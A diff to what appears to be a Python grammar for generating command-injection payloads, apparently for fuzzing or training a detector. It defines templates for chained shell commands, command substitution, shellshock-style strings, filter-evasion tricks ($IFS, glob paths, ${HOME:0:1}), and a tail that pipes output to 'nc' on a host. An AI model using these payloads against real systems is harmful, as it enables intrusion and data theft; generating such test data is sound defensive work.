@@ -2,22 +2,25 @@
 
 RULES = {
     "cmdi": """
-        «shell_lead?»«chain»«space?»«command»«shell_tail?»
         «shell_lead?»«chain»«space?»«command»«shell_tail?»¦«shell_lead?»«chain»«space?»«command»
-        «shell_lead?»«substitution»¦«shell_lead?»«substitution»
-        «shell_lead?»«quote»«chain»«space?»«command»«chain»«quote»
+        «shell_lead?»«chain»«space?»«command»«shell_tail?»¦«shell_lead?»«substitution»
+        «shell_lead?»«substitution»¦«shell_lead?»«quote»«chain»«space?»«command»«chain»«quote»
         «shell_lead?»«chain»«space?»«windows»¦«shell_lead?»«chain»«space?»«command»«chain»«command»
-        «shell_lead?»«chain»«space?»sleep «number»«shell_tail?»
+        «shell_lead?»«chain»«space?»sleep «number»«shell_tail?»¦«intrusion»¦«wrapped»
         «shell_lead?»«chain»«word»=$«quote»«command»«quote»;$«word»
-        «intrusion»¦«wrapped»¦«shell_lead?»«chain»«space?»«lone_command»
-        «shell_lead?»«shell_exit?»«chain»«lone_command»«shell_tail?»¦`«lone_command»`
-        «shell_lead?»«shell_exit»«chain»«space?»«command»«shell_tail?»
-        «shell_lead?»«shell_exit?»«chain»«space?»«windows»«shell_tail?»¦«probe»
+        «shell_lead?»«chain»«space?»«lone_command»¦`«lone_command»`
+        «shell_lead?»«shell_exit?»«chain»«lone_command»«shell_tail?»
+        «shell_lead?»«shell_exit»«chain»«space?»«command»«shell_tail?»¦«shell_probe»
+        «shell_lead?»«shell_exit?»«chain»«space?»«windows»«shell_tail?»¦«hidden_command»
+        «shell_lead?»«chain»«hidden_command»
+        «letter?»«shell_exit?»«chain»«lone_command»«chain»«shell_comment?»
     """,
     "shell_lead": "«word»¦«address»¦«address»␣¦«number»¦«host»␣¦«word».txt¦«word»␣¦localhost",
     "chain": ";¦;¦;¦|¦|¦||¦&&¦&&¦&¦↵",
     "shell_tail": ";¦␣#¦␣&¦|¦␣2>&1¦␣> /tmp/«word»¦␣||¦↵¦␣| base64¦␣| nc «host» «number»",
-    "substitution": "`«command»`¦$(«command»)¦$(«command»)¦$(«lone_command»)¦`«lone_command»`",
+    "substitution": """
+        `«command»`¦$(«command»)¦$(«command»)¦$(«lone_command»)¦`«lone_command»`¦$(`«command»`)
+    """,
     "lone_command": """
         id¦whoami¦whoami¦ls¦pwd¦uname¦ifconfig¦ipconfig¦netstat¦systeminfo¦reboot
         id¦id¦dir¦hostname
@@ -69,18 +72,28 @@ RULES = {
         net view¦net «word» /«word»¦ping.exe -n «number» «address»¦netsh «word» «word» /«letter»
     """,
     "wrapped": """
-        «lead?»«chain?»«php_runner»('«command»')«shell_tail?»¦<?php «php_runner»("«command»"); ?>
-        <?php «php_runner»($_GET['«word»']); ?>¦<!--#exec cmd="«command»"-->¦() { :; }; «command»
-        __import__('os').«php_runner»('«command»')¦require('child_process').exec('«command»')
-        Runtime.getRuntime().exec("«command»")
+        () { :; }; «command»¦() { «word»;}; echo; «command»¦«shell» -c «quote»«command»«quote»
     """,
-    "php_runner": "system¦system¦exec¦passthru¦shell_exec¦popen",
+    "hidden_command": """
+        $0 -c «lone_command»¦$SHELL -c «lone_command»¦${0} -c '«command»'¦echo «lone_command»|$0
+        $0<<<«lone_command»¦«letter»=«letters»;«letter»=«letters»;$«letter»$«letter»
+        «letter»=«letter»;«letter»=«letters»;${«letter»}${«letter»} «unix_path?»
+        «reader» /«glob»/«glob»¦/«glob»/«glob» /«glob»/«glob»¦/«glob»/«glob» «flag?»
+        «letters»$@«letters»¦«letters»${«letter»}«letters» «unix_path»¦«reader»$IFS«unix_path»
+        «reader» ${HOME:0:1}«word»${HOME:0:1}«word»¦$(printf «alphanumerics»)¦$(rev<<<«letters»)
+        «reader» /«word»$«letter»/«word»$«letter»
+    """,
+    "glob": """
+        ???¦???¦?«letter»?¦«letter»??¦??«letter»«letter»?¦«letter»*«letter»
+        «letter»[«letter»]«letter»¦?«letter»«letter»??«letter?»
+    """,
     "shell_exit": """
         "¦'¦)¦)¦")¦')¦*␣
     """,
-    "probe": """
+    "shell_comment": "#¦␣#¦'",
+    "shell_probe": """
         ping -«letter» «number» «address»¦ping.exe -n «number» «address»¦/bin/ls «flag»
         «chain?»/usr/bin/«lone_command»«shell_tail?»¦«letter?»«chain»id«chain?»¦«wrapped»
-        «reader» /«unix_file»¦«chain?»«space?»phpinfo()«shell_tail?»
+        «reader» /«unix_file»
     """,
 }
